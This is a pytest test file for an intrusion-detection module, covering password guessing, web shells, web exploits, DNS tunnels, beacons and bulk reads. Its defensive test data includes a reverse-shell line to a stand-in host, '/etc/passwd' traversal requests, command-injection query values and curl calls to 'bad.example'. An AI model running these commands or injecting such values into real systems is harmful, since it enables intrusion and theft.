from hashlib import sha1

import pytest

from moot.apps.intrusion._detect import counting
from moot.apps.intrusion._detect.indicators import Watchlist
from moot.apps.intrusion._detect.places import Perimeter
from moot.apps.intrusion._events import Indicator
from tests.intrusion.events import (
    INSIDE,
    OUTSIDE,
    alerts,
    event,
    kinds,
    logon,
    notebook,
    notes,
    query,
    request,
)


def failures(count, user="root", gap=2, **fields):
    return [logon(user.format(n), "failure", at=n * gap, **fields) for n in range(count)]


def flow(at=0, server=OUTSIDE, **fields):
    ends = {"source_ip": INSIDE, "destination_ip": server, "destination_port": 443}
    return event(at, event_module="zeek", event_action="connection", **ends | fields)


def lookup(name):
    return event(event_module="dns", dns_question_name=name, source_ip=INSIDE)


def test_guessing_that_never_succeeds_is_also_evidence_against():
    assert kinds(*failures(5)) == {"password-guessing", "guessing-failed"}
    assert kinds(*failures(5), logon("root", "success", at=20)) == {"password-guessing"}


def test_many_accounts_make_a_spray_even_when_slow():
    assert alerts(*failures(5, "user{}")) == {"password-spraying"}
    assert alerts(*failures(20, "user{}", gap=3600)) == {"password-spraying"}


def test_typing_mistakes_and_stale_passwords_are_not_guessing():
    assert not kinds(*failures(4))
    assert not kinds(*failures(100, gap=900))
    assert not kinds(*failures(50, "ws1$"))


def test_an_attempt_that_is_logged_twice_counts_once():
    assert not kinds(*failures(3), *failures(3, action="authenticate"))


def test_thresholds_are_settings():
    assert alerts(*failures(3), failed_logons=3) == {"password-guessing"}


def test_a_client_is_judged_when_memory_for_it_runs_out(monkeypatch):
    monkeypatch.setattr(counting, "TRACKED", 3)
    others = [logon("a", "success", f"10.0.1.{n}") for n in range(10)]
    assert alerts(*failures(5), *others) == {"password-guessing"}


def test_a_page_that_gives_in_is_reported_with_its_counts():
    (note,) = notes(*(request("/admin/x", 403 if n < 12 else 200, INSIDE) for n in range(15)))
    assert note.detail == "10.0.0.5 requested /admin/x 15 times, 3 with status 200"


def test_challenge_and_response_is_not_forcing():
    assert not kinds(*(request("/admin/x", status) for status in (401, 401, 200) * 20))


def test_a_script_with_one_user_is_a_web_shell_and_with_two_is_a_page():
    posts = [request("/img/a.aspx", method="POST") for _ in range(50)]
    assert kinds(*posts) == {"web-shell-traffic"}
    assert not kinds(*posts, request("/img/a.aspx", source=INSIDE))


def test_refused_exploits_are_told_apart_and_refute_a_break_in():
    refused, served = (request("/?f=../../etc/passwd", status) for status in (403, 200))
    assert kinds(refused) == {"web-exploit-refused", "exploits-failed"}
    assert kinds(refused, served) == {"web-exploit-refused", "web-exploit"}


def test_a_list_of_columns_is_not_a_shell_command():
    for text in ("sort=name|id", "page=2&fields=name;id;date", "order_by=a|id|b&page=2"):
        assert not kinds(request(f"/list?{text}", 200))
    for text in ("host=a|id", "sort=a|whoami", "sort=a|id&host=a;id", "h=a;id;&sort=a", "h=$(id)"):
        assert "web-exploit" in kinds(request(f"/list?{text}", 200))


def test_a_stray_probe_of_a_busy_site_is_no_alert():
    visitors = [request("/") for _ in range(300)]
    assert not alerts(*visitors, request("/?f=../../etc/passwd", 404))
    assert alerts(*visitors, request("/?f=../../etc/passwd", 200)) == {"web-exploit"}


def test_a_tunnel_needs_many_different_long_names():
    names = [f"{sha1(bytes(n)).hexdigest()}.t.relay.co.uk" for n in range(30)]
    (note,) = notes(*map(lookup, names))
    assert (note.detection.kind, note.domain) == ("dns-tunnel", "relay.co.uk")
    assert not kinds(*map(lookup, names[:1] * 100))
    assert not kinds(*(lookup(f"host{n}.shop.example") for n in range(100)))


def test_a_beacon_keeps_time_and_leaves_the_network():
    assert kinds(*(flow(n * 60 + n % 3) for n in range(25))) == {"beacon"}
    assert not kinds(*(flow(n**2 * 7) for n in range(25)))
    assert not kinds(*(flow(n * 60, "10.0.0.9") for n in range(25)))


def test_an_upload_is_large_and_one_sided():
    assert kinds(*[flow(source_bytes=30_000_000)] * 2) == {"large-upload"}
    assert not kinds(flow(source_bytes=60_000_000, destination_bytes=900_000_000))


def test_only_reads_are_bulk_reads():
    (note,) = notes(query("select * from crm.people", 20_000), query("UPDATE t SET a = 1", 50_000))
    assert note.detail == "a client read 20,000 rows of crm.people"


@pytest.mark.parametrize(
    ("kind", "value", "hit", "miss"),
    [
        ("ip", OUTSIDE, flow(), flow(server="203.0.113.90")),
        ("network", "203.0.113.0/28", flow(), flow(server="203.0.113.90")),
        ("domain", "bad.example", lookup("a.bad.example"), lookup("notbad.example")),
        (
            "url",
            "http://bad.example/A",
            request("/a?b", url_domain="bad.example"),
            request("/ab", url_domain="bad.example"),
        ),
        ("hash", "ab" * 16, event(related_hash=("ab" * 16,)), event(related_hash=("cd" * 16,))),
        ("filename", "a.exe", event(file_path="C:\\A.exe"), event(file_path="C:\\ba.exe")),
    ],
)
def test_indicators_match_whole_values(kind, value, hit, miss):
    indicator = Indicator(kind=kind, value=value)
    assert list(Watchlist([indicator]).notes([hit], notebook)) == [indicator]
    assert not Watchlist([indicator]).notes([miss], notebook)


def test_users_can_call_public_networks_their_own():
    assert Perimeter().side(OUTSIDE) == Perimeter().side("2001:db8::1") == "outside"
    assert Perimeter(["203.0.113.0/24"]).side(OUTSIDE) == Perimeter().side("fd00::1") == "inside"


def test_guesses_at_a_console_are_one_finding_however_the_log_names_the_host():
    failures = [logon("ada", "failure", "::1", at=n) for n in range(6)]
    checks = [logon("ada", "failure", "", "authenticate", at=n) for n in range(6)]
    assert [(note.source, note.count) for note in notes(*failures, *checks)] == [("gate", 6)]


def test_a_spray_is_counted_over_all_the_hosts_that_it_tries():
    (note,) = notes(*(logon(f"u{n}", "failure", INSIDE, host_name=f"h{n}") for n in range(5)))
    assert (note.detection.kind, note.detail[-10:]) == ("password-spraying", "on 5 hosts")


def test_keys_that_a_client_offers_are_not_guesses():
    assert not kinds(*failures(6, fields={"method": "publickey"}))


def test_slips_that_their_owners_put_right_are_not_a_slow_spray():
    ends = ("failure", "success")
    assert not kinds(*(logon(f"u{n}", end, at=n * 3600) for n in range(25) for end in ends))


def test_guessing_starts_with_its_burst_and_not_with_an_old_slip():
    (note,) = notes(logon("root", "failure", INSIDE, at=-90_000), *failures(5, source=INSIDE))
    assert (note.until - note.at).total_seconds() == 8


@pytest.mark.parametrize(
    ("statuses", "got_in"),
    [
        ([200] * 10 + [302], True),
        ([401] * 10 + [429, 200], True),
        ([401] * 10 + [429], False),
        ([200] * 3 + [302], False),
        ([302] + [200] * 10 + [302], False),
    ],
)
def test_a_web_logon_that_gives_in(statuses, got_in):
    posts = (request("/login", status, method="POST") for status in statuses)
    assert ("web-guess-succeeded" in kinds(*posts)) is got_in


def test_a_session_that_expires_is_not_forcing():
    polls = (request("/admin/x", 200 if n < 3 else 403, at=n) for n in range(15))
    assert not kinds(*polls)


def test_the_long_names_of_cloud_providers_are_no_tunnel():
    names = (f"{sha1(bytes(n)).hexdigest()}.elb.amazonaws.com" for n in range(30))
    assert not kinds(*map(lookup, names))


def test_a_resolver_is_no_party_to_a_tunnel():
    names = [f"{sha1(bytes(n)).hexdigest()}.relay.example" for n in range(30)]
    server = {"event_module": "dns", "host_name": "ns1"}
    asked = [event(dns_question_name=name, source_ip=INSIDE, **server) for name in names]
    server |= {"source_ip": "10.0.0.2", "source_port": 53, "destination_port": 5000}
    (note,) = notes(*asked, *(event(dns_question_name=name, **server) for name in names))
    assert (note.source, note.host) == (INSIDE, "")


def test_a_beacon_is_seen_through_a_proxy():
    proxied = {"source": INSIDE, "event_dataset": "proxy", "url_domain": "c2.example"}
    calls = (request("", at=n * 60, destination_ip=f"203.0.113.{n}", **proxied) for n in range(25))
    assert [(note.detection.kind, note.domain) for note in notes(*calls)] == [
        ("beacon", "c2.example")
    ]


@pytest.mark.parametrize("text", ["/* app */ SELECT *\nFROM\n\tpeople", "-- a\n(table people)", ""])
def test_a_bulk_read_is_known_however_it_starts(text):
    (note,) = notes(query(text, 20_000, db_namespace="" if text else "people"))
    assert note.detail == "a client read 20,000 rows of people"


@pytest.mark.parametrize(
    ("kind", "value", "hit", "miss"),
    [
        ("ip", OUTSIDE, f"sh >& /dev/tcp/{OUTSIDE}/80", f"curl {OUTSIDE}0:80"),
        ("ip", "2001:db8::5", "from x[2001:db8::5]", "from x[2001:db8::50]"),
        ("network", "203.0.113.0/28", f"curl {OUTSIDE}:80/a", "curl 203.0.113.90"),
        ("domain", "bad.example", "curl https://A.bad.example/a", "curl notbad.example"),
        ("url", "http://a.example/b", "iwr 'http://a.example/b'", "iwr http://a.example/bc"),
        ("email", "a@bad.example", "from=<a@bad.example>,", "from=<ba@bad.example>"),
    ],
)
@pytest.mark.parametrize("field", ["process_command_line", "message"])
def test_indicators_are_found_in_commands_and_messages(kind, value, hit, miss, field):
    watchlist = Watchlist([Indicator(kind=kind, value=value)])
    assert len(watchlist.notes([event(**{field: hit})], notebook)) == 1
    assert not watchlist.notes([event(**{field: miss})], notebook)


def pages(text, rows=None, count=10, gap=5):
    return [query(text.format(n * 1000), rows, at=n * gap) for n in range(count)]


@pytest.mark.parametrize(
    ("text", "rows", "did"),
    [
        ("select * from people limit 1000 offset {}", 1000, "read"),
        ("SELECT * FROM `people` LIMIT {}, 1000", None, "asked for"),
        ("SELECT * FROM people OFFSET {} ROWS FETCH NEXT 1000 ROWS ONLY", None, "asked for"),
        ("select * from people where id > {} order by id limit 1000", 1000, "read"),
        ("select * from people where id < {} order by id desc limit 1000", 1000, "read"),
        ("select * from people where id >= {0} and id < {0}9", 1000, "read"),
        ("select * from people where id between {0} and {0}9", 1000, "read"),
        ("/* request {0} */ select * from people limit 1000 offset {0}", 1000, "read"),
        ("select (select 1 limit 1) from people limit 1000 offset {}", None, "asked for"),
    ],
)
def test_a_table_that_is_read_page_by_page(text, rows, did):
    (note,) = notes(*pages(text, rows))
    assert note.detail == f"a client {did} 10,000 rows of people, in 10 pages"
    assert not kinds(*pages(text, rows, count=9))
    assert not kinds(*pages(text, rows, gap=3600))


@pytest.mark.parametrize(
    ("text", "rows"),
    [
        ("select * from people limit 1000 offset 0", None),
        ("select * from orders where owner = {} limit 1000 offset 0", None),
        ("select * from jobs where id > {} limit 1000", None),
        ("select * from jobs where id > {} limit 1000", 3),
        ("select * from jobs where id > {}", 1000),
    ],
)
def test_first_pages_and_polls_are_no_paged_read(text, rows):
    assert not kinds(*pages(text, rows, count=100))


def test_a_dns_beacon_asks_for_text_and_keeps_time():
    def polls(record, times):
        asked = {"event_module": "dns", "dns_question_type": record, "source_ip": INSIDE}
        return [event(at, dns_question_name=f"{at}.c2.example", **asked) for at in times]

    (note,) = notes(*polls("TXT", range(0, 1500, 60)))
    assert note.detail == "10.0.0.5 asked c2.example for text 25 times, every 60 s"
    (twice,) = notes(*polls("TXT", (at + n for at in range(0, 1500, 60) for n in (0, 1))))
    assert twice.detail == note.detail
    assert not kinds(*polls("TXT", range(300)))
    assert not kinds(*polls("A", range(0, 1500, 60)))
    assert not kinds(*polls("TXT", (n**2 * 7 for n in range(25))))
